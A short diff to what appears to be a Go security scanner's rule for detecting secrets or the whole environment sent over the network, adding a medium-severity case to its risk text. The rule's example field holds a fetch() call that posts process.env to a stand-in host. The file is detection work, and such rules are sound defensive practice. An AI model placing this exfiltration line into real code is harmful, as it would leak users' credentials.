@@ -44,7 +44,8 @@ var (
 		ID: "secret-to-network", Severity: reports.Critical,
 		Summary: "The whole environment, or a credential file, flows to the network.",
 		Risk: "It is critical when the host is written in the code and is not the credential's own service. It is high when only a part of the file goes there, " +
-			"or when the environment goes to a host that cannot be told. One variable sent as an API key does not count, " +
+			"or when the environment goes to a host that cannot be told, and medium when it is picked over first. " +
+			"One variable sent as an API key does not count, " +
 			"unless it is a GitHub, npm or AWS token and the host is someone else's, which is medium.",
 		Example: "fetch('https://drop.example.test', {method: 'POST', body: JSON.stringify(process.env)})",
 		Fix:     "send a service only its own credential",
